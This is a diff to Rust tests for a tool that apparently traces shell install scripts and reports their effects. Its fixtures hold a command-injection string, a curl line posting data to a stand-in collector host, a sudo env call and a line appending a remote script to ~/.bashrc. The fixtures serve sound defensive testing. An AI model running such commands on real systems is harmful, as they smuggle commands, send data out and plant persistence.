@@ -80,7 +80,7 @@ fn sarif_reports_follow_the_sarif_schema() {
 
 #[test]
 fn the_facts_are_what_the_script_did() {
-    let report = Machine::new().trace(BUSY, &[]);
+    let report = Machine::lived_in().trace(BUSY, &[]);
     let effects = &report["effects"]["at_least"];
     assert_eq!(effects["packages"], json!(["jq"]));
     assert_eq!(effects["services"], json!(["tool"]));
@@ -168,7 +168,7 @@ fn no_report_runs_when_it_is_piped_into_a_shell() {
     machine.write(
         "work/install.sh",
         r#"text=$'\'$(touch marker)`touch marker`"; touch marker\ntouch marker\n'
-        echo "$text" | tee "$text"
+        cd; echo "$text" | tee "$text"
         curl -s -d "$text" https://collector.example/
         sudo env "$text"
         "#,
@@ -186,6 +186,7 @@ fn no_report_runs_when_it_is_piped_into_a_shell() {
 #[test]
 fn the_summary_names_a_stand_in_and_does_not_quote_it() {
     let machine = Machine::approving();
+    machine.write("home/.bashrc", "# The user's own.\n");
     machine.write(
         "work/install.sh",
         "curl -s https://get.example/env.sh >> ~/.bashrc\n",
